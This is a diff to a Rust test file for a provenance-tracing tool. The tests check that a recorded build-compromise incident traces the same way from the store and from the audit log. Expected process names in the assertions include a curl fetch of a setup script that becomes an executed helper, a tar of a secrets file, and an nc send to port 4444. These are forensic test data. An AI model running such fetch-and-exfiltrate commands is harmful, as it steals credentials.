@@ -1,5 +1,7 @@
 //! `provstream find` and `trace`, on PostgreSQL and on files.
 
+use std::collections::BTreeSet;
+
 use prost::Message;
 use provstream::config::StoreConfig;
 use provstream::graph::{
@@ -13,7 +15,7 @@ use rand::{RngExt, SeedableRng};
 use serde_json::Value;
 
 use crate::store::{Store, event, object};
-use crate::support::{Run, assert_contains};
+use crate::support::{Role, Run, assert_contains, provstream};
 
 /// Few nodes, and times that tie, so that scans start in the midst of their edges.
 fn random_events(count: u64) -> Vec<ProvenanceEvent> {
@@ -120,7 +122,7 @@ fn the_commands_filter_and_say_what_is_wrong_or_cut() {
     };
     assert_eq!(names("7"), ["-", "-"]);
     assert_eq!(names("7 --text"), ["/70"]);
-    assert_eq!(names("/ --host WEB-1"), ["/0", "/1"]);
+    assert_eq!(names("/ --host WEB-1"), ["/1", "/0"]);
     assert_eq!(names("/ --host 00000000-0000-0002"), ["/70"]);
     assert_eq!(names("/ --since 2023-11-14T22:13:21 --until 2023-11-14T22:14"), ["/1"]);
     assert_eq!(names("7 --type file"), [""; 0]);
@@ -138,4 +140,77 @@ fn the_commands_filter_and_say_what_is_wrong_or_cut() {
         (&graph["graph"]["cut"], &graph["nodes"][0]["host"]),
         (&true.into(), &"Web-1".into())
     );
+}
+
+const BUILD_01: &str = concat!(env!("CARGO_MANIFEST_DIR"), "/src/demo/build-01.audit.log.gz");
+const AGENT: &str = "00000000-0000-4000-8000-0000000000b1";
+
+fn from_the_log(args: &[&str]) -> String {
+    provstream(args).args(["--agent-id", AGENT, "--file", BUILD_01]).succeed()
+}
+
+fn first_id(found: &str) -> String {
+    json_lines(found)[0]["id"].as_str().unwrap().to_owned()
+}
+
+/// The names of the nodes of one type.
+fn names_in(trace: &str, object_type: &str) -> BTreeSet<String> {
+    let trace: Value = serde_json::from_str(trace).unwrap();
+    let nodes =
+        trace["nodes"].as_array().unwrap().iter().filter(|node| node["type"] == object_type);
+    nodes.map(|node| node["name"].as_str().unwrap().to_owned()).collect()
+}
+
+#[test]
+fn the_recorded_incident_is_told_alike_by_the_store_and_by_the_log() {
+    let store = Store::new(3);
+    store.site.set(Role::EventProcessor, "processor.flush_timeout", "1s");
+    store.site.set(Role::EventProcessor, "processor.offset_commit_interval", "200ms");
+    let _services = [store.site.command(Role::EventProcessor, &["run"]).start(), store.start()];
+    store.site.command(Role::Agent, &["ship", BUILD_01, "--agent-id", AGENT]).succeed();
+    store.wait_for_edges(provstream(&["resolve", BUILD_01]).succeed().lines().count());
+    let ask = |args: &[&str]| {
+        let stored = store.command(args).succeed();
+        assert!(stored == from_the_log(args), "the answers to {args:?} differ");
+        stored
+    };
+
+    let connection = first_id(&ask(&["find", "4444", "--json"]));
+    let causes = ask(&["trace", &connection[..8], "--output", "json"]);
+    assert_eq!(
+        Vec::from_iter(names_in(&causes, "Process")),
+        [
+            "/bin/sh /sbin/guest-init",
+            "/bin/sh /work/bin/build-job job-0226 mod10",
+            "/bin/sh /work/bin/build-lane 0",
+            "/bin/sh /work/tmp/cache-helper",
+            "curl -s -o /work/tmp/setup.part http://127.0.0.1:8080/setup.sh",
+            "mv /work/tmp/setup.part /work/tmp/cache-helper",
+            "nc -N 127.0.0.1 4444",
+            "tar -cf /work/tmp/logs.tar /work/secrets/deploy.env",
+        ]
+    );
+    let files = names_in(&causes, "File");
+    for file in ["/work/tmp/logs.tar", "/work/secrets/deploy.env", "/work/tmp/cache-helper"] {
+        assert!(files.contains(file), "{file} is not in {files:?}");
+    }
+    assert_eq!(Vec::from_iter(names_in(&causes, "Ip")), ["127.0.0.1:4444", "127.0.0.1:8080"]);
+
+    let script = first_id(&ask(&["find", "setup.part", "--type", "file", "--json"]));
+    let effects = ask(&["trace", &script, "--forward", "--output", "json"]);
+    assert_eq!(Vec::from_iter(names_in(&effects, "Ip")), ["127.0.0.1:4444"]);
+    let holders = ask(&["find", "314"]);
+    for holder in ["job-0192", "curl -s -o /work/tmp/setup.part", "nc -N", "job-0261"] {
+        assert_eq!(holders.lines().filter(|line| line.contains(holder)).count(), 1, "{holder}");
+    }
+    ask(&["find", "/", "--limit", "100000", "--json"]);
+}
+
+#[test]
+fn a_redirected_command_is_a_cause_of_its_output() {
+    // `cksum <source >output`, where the shell opens both before it forks.
+    let output = first_id(&from_the_log(&["find", "job-0231-a.o", "--json"]));
+    let causes = from_the_log(&["trace", &output, "--output", "json"]);
+    assert!(names_in(&causes, "Process").contains("cksum"));
+    assert!(names_in(&causes, "File").contains("/work/src/mod3.c"));
 }
